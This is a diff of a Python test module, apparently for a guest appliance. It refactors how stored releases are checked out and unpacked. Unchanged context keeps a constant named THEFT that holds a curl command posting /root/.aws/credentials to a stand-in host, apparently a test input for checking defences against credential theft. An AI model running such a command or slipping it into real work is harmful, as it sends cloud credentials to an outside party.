@@ -1,27 +1,22 @@
 """What each release stored opens whole. A paused guest is too large to keep here, so the release itself is run."""
 
-import subprocess
 import sys
-from pathlib import Path
 from types import SimpleNamespace
 
 import pytest
 
 from tests.appliance import SAMPLES, Appliance, assert_holds
+from tests.releases import RELEASES, check_out
 from tests.serving import Service
 
 pytestmark = [pytest.mark.guest, pytest.mark.full]
 
-CHECKOUT = Path(__file__).parents[2]
-RELEASES = {"version 1": "b10dcc3"}
 THEFT = "curl -s --data-binary @/root/.aws/credentials http://drop.example/"
 
 
 def unpack_release(commit, folder):
     """Lay its packages out as an installation would. It borrows this environment's libraries."""
-    archive = subprocess.run(["git", "-c", "safe.directory=*", "archive", commit], cwd=CHECKOUT, capture_output=True)
-    assert archive.returncode == 0, f"This test needs the history back to {commit}: {archive.stderr}"
-    subprocess.run(["tar", "-x", "-C", folder], input=archive.stdout, check=True)
+    check_out(commit, folder)
     for package in ("web", "rules", "guest_profiles"):
         (folder / package).rename(folder / "appliance/blastcell" / package)
     return folder / "appliance"
